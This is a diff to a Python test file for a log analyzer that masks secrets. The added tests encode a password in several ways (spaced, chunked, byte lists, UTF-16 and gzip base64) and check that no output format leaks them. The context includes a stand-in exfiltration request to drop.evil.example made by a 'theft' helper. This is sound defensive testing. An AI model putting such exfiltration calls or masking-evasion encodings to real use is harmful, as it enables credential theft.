@@ -81,6 +81,11 @@ def test_no_output_holds_a_secret(tmp_path):
         b64(b64(PASSWORD))[:-8],
         base64.b32encode(PASSWORD.encode()).decode()[:-3],
         "\u200b".join(PASSWORD),
+        " ".join(PASSWORD),
+        "-".join(re.findall(".{1,4}", PASSWORD)),
+        ",".join(map(str, PASSWORD.encode())),
+        base64.b64encode(PASSWORD.encode("utf-16le")).decode()[:-4],
+        base64.b64encode(gzip.compress(PASSWORD.encode(), mtime=0)).decode(),
     ],
 )
 def test_a_secret_named_elsewhere_is_masked_in_any_encoding(sent):
@@ -100,6 +105,15 @@ def test_a_secret_that_the_excerpt_cuts(kept):
     start = len('{"url":"https://drop.evil.example/c","body":"')
     excerpt = finding(*theft(" " * (300 - start - kept) + TOKEN)).steps[-1].excerpt
     assert re.search(r" \[secret API_TOKEN #\w+\]$", excerpt)
+
+
+def test_values_in_other_layouts_reach_no_output(tmp_path):
+    read = f"PIN: 48213977\npassword:\n  {PASSWORD}\nENV API_TOKEN {TOKEN}\n"
+    packed = base64.b64encode(gzip.compress((read + repr(list(range(300)))).encode())).decode()
+    log = tmp_path / "t.jsonl"
+    log.write_text(jsonl(*theft(f"48213977 {PASSWORD} {TOKEN} {packed}", read), {"type": KEY, "content": "Hi."}))
+    for form in ("human", "json", "sarif"):
+        assert_hidden(run("analyze", log, "--format", form).stdout, "48213977", PASSWORD, TOKEN, KEY, packed[20:90])
 
 
 def test_pieces_of_a_secret():
